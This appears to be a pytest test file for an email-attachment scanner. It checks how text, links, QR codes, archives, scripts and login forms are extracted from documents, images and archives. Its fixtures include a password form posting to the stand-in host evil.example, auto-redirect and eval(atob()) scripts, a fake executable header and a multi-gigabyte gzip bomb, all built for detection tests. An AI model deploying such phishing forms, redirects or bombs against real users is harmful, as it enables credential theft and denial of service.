"""What is read from attached documents, images, archives and pages, and that no bad file loses its message."""

import base64
import bz2
import gzip
import io
import lzma
import random
import tarfile
from html import escape
from pathlib import Path
from urllib.parse import quote

import openpyxl
import py7zr
import pytest
import zxingcpp
from mail_forms import CARRIERS, HTML, docx, file_part, mixed, part, sent, under_cover, zipped
from PIL import Image, ImageOps

from stockade.formats.mail.content import read_content
from stockade.kinds.mail.trust.attachments import attachment_facts, attachment_signs

LINK = "https://evil.example/claim?a=1&b=2"
PROGRAM = b"MZ" + bytes(100) + b"PE\0\0"
LOGIN = '<form action="https://evil.example/in"><input type="password"></form>'
ARTICLE = "<p>" + "The figures for the quarter follow. " * 10
COVER = {"see", "the", "attached", "file"}
WORD_97 = Path(__file__).with_name("letter.doc").read_bytes()  # saved by LibreOffice


def read(name, content):
    return read_content(sent(under_cover(name, content)))


def tarred(files):
    file = io.BytesIO()
    with tarfile.open(fileobj=file, mode="w") as archive:
        for name, content in files.items():
            member = tarfile.TarInfo(name)
            member.size = len(content)
            archive.addfile(member, io.BytesIO(content))
    return file.getvalue()


def seven_zipped(files, **options):
    file = io.BytesIO()
    with py7zr.SevenZipFile(
        file, "w", filters=None if options else [{"id": py7zr.FILTER_DEFLATE}], **options
    ) as archive:
        for name, content in files.items():
            archive.writestr(content, name)
    return file.getvalue()


def qr_code(text=LINK):
    code = zxingcpp.create_barcode(text, zxingcpp.BarcodeFormat.QRCode)
    pixels = memoryview(zxingcpp.write_barcode_to_image(code, scale=4))
    return Image.frombytes("L", pixels.shape[::-1], pixels.tobytes())


def saved(image, form):
    file = io.BytesIO()
    image.save(file, form)
    return file.getvalue()


def transparent(image):
    black = Image.new("RGBA", image.size)
    black.putalpha(ImageOps.invert(image))
    return black


def workbook():
    book = openpyxl.Workbook()
    book.active["B2"] = "cheap pills"
    book.active["B2"].hyperlink = LINK
    file = io.BytesIO()
    book.save(file)
    return file.getvalue()


@pytest.mark.parametrize("name", CARRIERS)
def test_a_carrier_gives_the_words_links_and_marks_of_its_text(name):
    content = read_content(sent(CARRIERS[name](f"cheap pills, today!\njackpot at {LINK} only")))
    assert content.visible == COVER
    assert {"cheap", "pills", "today", "jackpot"} <= content.hidden - content.body.unsettled
    assert [link.url for link in content.links] == [LINK]
    assert content.marks == {"exclamation"}
    assert not content.signs | attachment_signs(content)


DOCUMENTS = {
    "a.docx": lambda: docx("cheap pills", LINK),
    "a.xlsx": workbook,
    "a.doc": lambda: WORD_97,
    "misnamed.bin": lambda: WORD_97,
    "html.doc": lambda: f'<html><a href="{LINK}">che<b>ap</b></a> pills',
    "a.odt": lambda: zipped(
        {"mimetype": "", "content.xml": f'<text:p><text:a xlink:href="{LINK}">che</text:a>ap<text:s/>pills</text:p>'}
    ),
    "a.rtf": lambda: r'{\rtf1{\field{\*\fldinst{HYPERLINK "' + LINK + r'"}}{\fldrslt{che\b ap}}} \u112?ills}',
    "boxes.rtf": lambda: r"{\rtf1{\header che{}ap}{\shp{\*\shpinst{\sp{\sn a}{\sv 1}}{\shptxt pi{}lls " + LINK + "}}}}",
}


@pytest.mark.parametrize("name", DOCUMENTS)
def test_documents(name):
    content = read(name, DOCUMENTS[name]())
    assert {"cheap", "pills"} <= content.hidden
    on_a_picture = {"pic.example"} if DOCUMENTS[name]() == WORD_97 else set()
    assert {link.host for link in content.links} == {"evil.example"} | on_a_picture


def word_file(xml, member="word/document.xml"):
    return docx("x", more={member: f'<w:document xmlns:w="w"><w:body><w:p>{xml}</w:p></w:body></w:document>'})


def with_formula(formula):
    book = openpyxl.Workbook()
    book.active["A1"] = formula
    book.active["A2"] = "=SUM(B1:B2)"
    file = io.BytesIO()
    book.save(file)
    return file.getvalue()


def runs(*texts):
    mark = '<w:r><w:fldChar w:fldCharType="begin"/></w:r>'
    return mark + "".join(f'<w:r><w:instrText w:a="b">{escape(text)}</w:instrText></w:r>' for text in texts)


FIELD = f'HYPERLINK "{LINK}"'
COMPOUND = WORD_97[:8]
INSTRUCTIONS = {
    "runs.docx": lambda: word_file(runs(FIELD[:22], FIELD[22:-1]) + runs("PAGE")),
    "simple.docx": lambda: word_file(f'<w:fldSimple w:instr="{escape(FIELD)}"/>'),
    "footer.docx": lambda: word_file(runs(FIELD), "word/footer1.xml"),
    "a.xlsx": lambda: with_formula(f'=HYPERLINK("{LINK}","Open")'),
    "joined.xlsx": lambda: with_formula(f'=HYPERLINK("{LINK[:12]}" & "{LINK[12:]}")'),
    "a.ods": lambda: zipped({"mimetype": "", "content.xml": f'<c table:formula="of:={escape(FIELD)}"/>'}),
    "a.doc": lambda: COMPOUND + f"\x13 {FIELD}\x14Open\x15".encode("utf-16-le"),
    "a.xls": lambda: COMPOUND + bytes([0x17, len(LINK), 0]) + LINK.encode() + b"Bg",
    "a.rtf": lambda: r"{\rtf1{\field{\*\fldinst{" + FIELD.replace("evil", r"ev}{\b \'69l") + r"}}{\fldrslt Open}}}",
}


@pytest.mark.parametrize("name", INSTRUCTIONS)
def test_a_field_or_a_formula_gives_its_link(name):
    assert [link.url for link in read(name, INSTRUCTIONS[name]()).links] == [LINK]


def test_long_documents_give_their_first_words_and_all_their_links():
    def long_document(letter):
        words = " ".join(f"{letter}{number} {letter}0" for number in range(1000))
        return file_part(f"{letter}.docx", docx(f"{words} http://{letter}.example"))

    content = read_content(sent(mixed("boundary=cut", long_document("a"), long_document("b"))))
    assert content.hidden == {f"{letter}{number}" for letter in "ab" for number in range(150)}
    assert {link.host for link in content.links} == {"a.example", "b.example"}


QR_CODES = {
    **{form: lambda form=form: under_cover("scan", saved(qr_code(), form)) for form in "PNG JPEG GIF WEBP PDF".split()},
    "transparent": lambda: under_cover("a.png", saved(transparent(qr_code()), "PNG")),
    "inverted": lambda: under_cover("a.png", saved(ImageOps.invert(qr_code()), "PNG")),
    "in a document": lambda: under_cover("a.docx", docx("x", more={"word/media/a.png": saved(qr_code(), "PNG")})),
    "in the HTML": lambda: part(
        f'<img src="data:image/png;base64,{base64.b64encode(saved(qr_code(), "PNG")).decode()}">', HTML
    ),
}


@pytest.mark.parametrize("name", QR_CODES)
def test_a_qr_code_gives_its_link(name):
    content = read_content(sent(QR_CODES[name]()))
    assert ([link.url for link in content.links], content.marks) == ([LINK], {"qr_code"})


def test_a_qr_code_without_a_link_is_no_evidence():
    content = read("ticket.png", saved(qr_code("M1LEE/ANN E7XK2P OSLARN"), "PNG"))
    assert (content.links, content.marks, content.hidden) == ([], set(), set())


ARCHIVES = {
    "a.zip": zipped,
    "a.7z": seven_zipped,
    "a.tar": tarred,
    "a.tgz": lambda files: gzip.compress(tarred(files)),
    "a.tar.bz2": lambda files: bz2.compress(tarred(files)),
    "a.txz": lambda files: lzma.compress(tarred(files), preset=0),
    "trailing bytes.tgz": lambda files: gzip.compress(tarred(files)) + b"junk",
    "nested.zip": lambda files: zipped({"b.tgz": gzip.compress(tarred(files))}),
}


@pytest.mark.parametrize("name", ARCHIVES)
def test_every_archive_shows_what_a_zip_does(name):
    source_code = {"app/src/a.js": b"x", "app/lib/a.dll": PROGRAM, "app/templates/login.html": LOGIN.encode()}
    cases = [
        ({"a/setup.exe": b"x"}, {"executable"}),
        ({"photo.jpg": PROGRAM}, {"executable"}),
        ({"a.html": LOGIN.encode(), "b.txt": b"x"}, {"login_form"}),
        ({"report.csv": b"a,b", "index.html": ARTICLE.encode()}, set()),
        (source_code, {"source_code"}),
    ]
    for files, signs in cases:
        assert attachment_signs(read(name, ARCHIVES[name](files))) == signs


def saved_page(html):
    inner = f"Content-Type: text/html\nContent-Transfer-Encoding: base64\n\n{base64.b64encode(html.encode()).decode()}"
    return f"Content-Type: multipart/related; boundary=page\n\n--page\n{inner}\n--page--\n"


@pytest.mark.parametrize(
    ("name", "content", "signs"),
    [
        ("bill.js", "x", {"executable"}),
        ("a/b/bill.bat", "x", {"executable"}),
        ("src/bill.url", "x", {"executable"}),
        ("bill.pdf.html", "x", {"double_ending"}),
        ("bill.html", LOGIN, {"login_form"}),
        ("bill.mht", saved_page(LOGIN), {"login_form"}),
        ("z.zip", zipped({"a.vbs": "x"}), {"executable"}),
        ("page_files/a.js", "x", {"source_code"}),
        ("notes.html", ARTICLE, set()),
    ],
    ids=lambda value: value if isinstance(value, str) and len(value) < 20 else "",
)
def test_no_padding_of_an_archive_changes_its_signs(name, content, signs):
    for ending in ("txt", "html", "zip", "png"):
        for count in (0, 30):
            padding = {f"{number}.{ending}": "x" for number in range(count)}
            assert attachment_signs(read("a.zip", zipped(padding | {name: content}))) == signs


def test_a_saved_page_is_read_as_a_page_under_any_type_and_a_forwarded_message_is_not():
    def signs(head, body):
        return attachment_signs(read_content(sent(mixed("boundary=cut", b"\nsee", f"{head}\n{body}".encode()))))

    page = saved_page(LOGIN)
    named = "Content-Disposition: attachment; filename=a.mht"
    assert attachment_signs(read("a.MHTML", page)) == {"login_form"}
    assert signs(f"{named}\nContent-Type: message/rfc822\n", page) == signs(named, page) == {"login_form"}
    assert signs(named, saved_page(ARTICLE)) == signs("Content-Type: message/rfc822\n", page) == set()


def gzipped_as(name, content):
    file = io.BytesIO()
    with gzip.GzipFile(name, "wb", fileobj=file) as stream:
        stream.write(content)
    return file.getvalue()


SCRIPTED = '<svg xmlns="http://www.w3.org/2000/svg"><script>go()</script></svg>'
SIGNS = {
    "a.gz": (lambda: gzip.compress(PROGRAM), "program"),
    "a.js.xz": (lambda: lzma.compress(b"x", preset=0), "script"),
    "named.gz": (lambda: gzipped_as("a.vbs", b"x"), "script"),
    "a.rdp": (lambda: "full address:s:desk.example", "program"),
    "a.library-ms": (lambda: "x", "program"),
    "a.url": (lambda: "[InternetShortcut]", "program"),
    "both.zip": (lambda: zipped({"a.bat": "x", "a.dll": "x"}), "program"),
    "a.svg": (lambda: SCRIPTED, "script"),
    "a.svgz": (lambda: gzip.compress(SCRIPTED.encode()), "script"),
    "handler.svg": (lambda: '<svg onload="go()"></svg>', "script"),
    "prefix.svg": (lambda: "<svg><h:script><![CDATA[go()]]></h:script></svg>", "script"),
    "redirect.html": (lambda: f"Wait<script>window.location.href = '{LINK}'</script>", "script"),
    "refresh.html": (lambda: f'<meta http-equiv=refresh content="0;url={LINK}">', "script"),
    "decode.html": (lambda: f"<script>eval(atob('{'QUFB' * 20_000}'))</script>", "script"),
    "logo.svg": (lambda: '<svg><script xmlns=""/><script></script><text only="x">a</text></svg>', None),
    "article.html": (lambda: f"{ARTICLE}<script>location.href = unescape(next)</script>", None),
    "chart.html": (lambda: f"<script>{'function f(a){return atob(a)};' * 2000}</script>", None),
    "chart from a server.html": (lambda: "<script src=plot.js></script><script>plot([1, 2])</script>", None),
    "report.xml.gz": (lambda: gzip.compress(b"<feedback/>"), None),
}


@pytest.mark.parametrize("name", SIGNS)
def test_programs_launchers_and_scripts(name):
    build, sort = SIGNS[name]
    content = read(name, build())
    assert attachment_signs(content) == ({"executable"} if sort else set())
    assert attachment_facts(content).only_scripts == (sort == "script")


@pytest.mark.parametrize(
    ("page", "hosts"),
    [
        (LOGIN, {"evil.example"}),
        (LOGIN + '<button formaction="//other.example">', {"evil.example", "other.example"}),
        ('<base href="https://evil.example"><form action=in><input type=password>', {"evil.example"}),
        ("<input type=password>", {""}),
        (f"{ARTICLE}<script>document.write(atob('{base64.b64encode(LOGIN.encode()).decode()}'))", {"evil.example"}),
        (f'{ARTICLE}<script>document.write(unescape("{quote(LOGIN)}"))', {"evil.example"}),
        ('<form action="https://search.example"><input></form>', set()),
    ],
)
def test_where_a_password_is_posted(page, hosts):
    assert attachment_facts(read("a.html", page)).form_hosts == hosts


def test_an_archive_under_a_password_shows_what_names_it_can():
    files = {"a.exe": b"x"}
    assert attachment_signs(read("a.7z", seven_zipped(files, password="x"))) == {"closed_archive", "executable"}
    assert attachment_signs(read("a.7z", seven_zipped(files, password="x", header_encryption=True))) == {
        "closed_archive"
    }


def test_a_damaged_file_loses_neither_the_message_nor_the_files_beside_it():
    chance = random.Random(0)
    files = [docx("x", LINK), WORD_97, workbook(), DOCUMENTS["a.rtf"]().encode(), saved(qr_code(), "PNG")]
    files += [ARCHIVES[name]({"a.txt": b"x" * 99}) for name in ("a.7z", "a.tar", "a.tgz", "a.txz")]
    for file in files * 10:
        damaged = bytearray(file[: chance.choice([len(file), len(file) // 2])])
        for place in chance.sample(range(8, len(damaged)), 3):
            damaged[place] = chance.randrange(256)
        parts = b"\nagenda", file_part("a.dat", bytes(damaged)), file_part("b.docx", docx("pills"))
        content = read_content(sent(mixed("boundary=cut", *parts)))
        assert content.visible == {"agenda"}
        assert "pills" in content.hidden


def test_a_bomb_hides_nothing_beside_it():
    bomb = gzip.compress(bytes(1 << 20)) * 4000
    parts = b"\nagenda", file_part("a.gz", bomb), file_part("b.zip", zipped({"a.html": LOGIN}))
    content = read_content(sent(mixed("boundary=cut", *parts)))
    assert (content.visible, attachment_signs(content)) == ({"agenda"}, {"closed_archive", "login_form"})


def test_what_was_found_before_the_time_ran_out_is_kept(monkeypatch):
    monkeypatch.setattr("stockade.formats.mail.files.contents.MAX_SECONDS", 0.3)
    slow = "{\\rtf1" + "{\\b x}" * 1_000_000 + "}"
    content = read("a.zip", zipped({"slow.rtf": slow, "a.exe": "x"}))
    assert (content.visible, attachment_signs(content)) == (COVER, {"closed_archive", "executable"})
    assert "pills" in read("a.docx", docx("pills")).hidden


def test_a_file_past_a_limit_leaves_its_message_readable(monkeypatch):
    monkeypatch.setattr("stockade.formats.mail.budget.MAX_LINK_BYTES", 10_000)
    content = read("links.txt", f"{LINK}\n" * 100)
    assert (content.visible, content.signs) == (COVER, {"too_complex"})
